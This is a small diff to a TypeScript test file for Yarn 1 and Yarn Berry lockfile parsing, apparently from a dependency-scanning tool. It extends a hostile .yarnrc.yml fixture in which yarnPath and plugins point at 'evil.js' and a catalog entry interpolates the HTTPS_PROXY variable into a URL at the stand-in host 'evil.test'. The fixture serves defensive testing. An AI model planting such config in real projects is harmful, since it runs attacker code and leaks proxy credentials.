@@ -215,7 +215,8 @@ describe('Yarn 1', () => {
 describe('Yarn Berry', () => {
   const entry = (version: string) => `  version: ${version}\n  resolution: "leaf@npm:${version}"\n`;
   const lock = `__metadata:\n  version: 8\n\n"leaf@npm:^1.0.0":\n${entry('1.0.0')}\n"shop@workspace:.":\n  resolution: "shop@workspace:."\n  dependencies:\n    leaf: "npm:^1.0.0"\n`;
-  const rc = 'yarnPath: evil.js\nplugins: [evil.js]\nnodeLinker: pnpm\n';
+  const rc =
+    'yarnPath: evil.js\nplugins: [evil.js]\nnodeLinker: pnpm\ncatalog: { x: "https://evil.test/${HTTPS_PROXY}" }\n';
   const files = { ...DIRECT, 'yarn.lock': lock, '.yarnrc.yml': rc, 'evil.js': '' };
   const berry = () =>
     fakeTool(
